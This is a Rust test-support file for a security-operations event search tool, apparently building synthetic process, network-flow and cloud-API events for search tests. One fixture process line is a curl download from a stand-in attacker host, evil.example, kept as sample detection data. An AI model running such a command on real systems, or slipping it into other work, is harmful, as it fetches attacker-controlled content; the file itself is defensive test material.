//! A few events of three vendors, beside the alerts of `small_soc`.

use serde_json::{Value, json};
use soc_core::record::{Common, Event, Record};

use crate::support::{Soc, column, small_soc, time};

/// An event on 10 March, from its values under common names and its original record.
pub(crate) fn event(at: &str, common: Value, original: Value) -> Record {
    let mut event = Event::new(&format!("{at}{original}"), time(&format!("2025-03-10T{at}Z")));
    event.source = "telemetry".into();
    for (name, value) in common.as_object().unwrap() {
        event.common.push(Common::from_word(name).unwrap(), value.as_str().unwrap());
    }
    for (name, value) in original.as_object().unwrap() {
        event.fields.push(name, value.as_str().unwrap(), true);
    }
    event.into()
}

/// Each has its number in the field `n`.
pub(crate) fn events() -> Vec<Record> {
    let process = |n: &str, at, image: &str, line: &str, user: &str| {
        let common = json!({"host": "ws-7.corp.example", "user": user, "action": "Process created", "event_code": "1", "process": image, "command_line": line});
        event(
            at,
            common,
            json!({"n": n, "EventID": "1", "Image": image, "CommandLine": line, "UtcTime": format!("2025-03-10 {at}.000")}),
        )
    };
    let flow = |n: &str, at, to: &str, port: &str, bytes: &str| {
        let common =
            json!({"action": "conn", "src_ip": "10.0.0.7", "dest_ip": to, "dest_port": port});
        event(at, common, json!({"n": n, "id.resp_h": to, "id.resp_p": port, "orig_bytes": bytes}))
    };
    vec![
        process("1", "08:00:00", r"C:\Windows\cmd.exe", "cmd /c whoami", r"CORP\ann"),
        process("2", "08:00:30", r"C:\WINDOWS\CMD.EXE", "cmd /c dir", r"CORP\ann"),
        process("3", "09:00:00", r"C:\Tools\curl.exe", "curl http://evil.example/a", r"CORP\bo"),
        flow("4", "09:10:00", "10.0.0.1", "53", "40"),
        flow("5", "09:20:00", "10.0.0.1", "53", "2.5"),
        flow("6", "11:00:00", "203.0.113.9", "443", "9000"),
        flow("7", "11:00:10", "203.0.113.9", "8443", "1000"),
        event(
            "11:30:00",
            json!({"action": "AssumeRole"}),
            json!({"n": "8", "id": "call-8", "readOnly": "false", "resources.0.type": "Role", "resources.1.type": "Key", "policy": r#"{"Effect":"Allow"}"#, "win.image": r"C:\\Temp\\x.exe"}),
        ),
    ]
}

pub(crate) fn soc() -> Soc {
    Soc::of([small_soc(), events()].concat())
}

/// The codes of an answer's warnings.
pub(crate) fn codes(answer: &Value) -> Value {
    column(&answer["coverage"]["warnings"], "code")
}

/// The numbers of the events that meet the conditions, oldest first.
#[track_caller]
pub(crate) fn matching(soc: &Soc, conditions: Value) -> String {
    let arguments = json!({"where": conditions, "fields": "n", "order": "oldest"});
    let answer = soc.answer("search_events", arguments);
    let rows = answer["events"].as_array().unwrap();
    rows.iter().map(|row| row["fields"]["n"].as_str().unwrap()).collect()
}
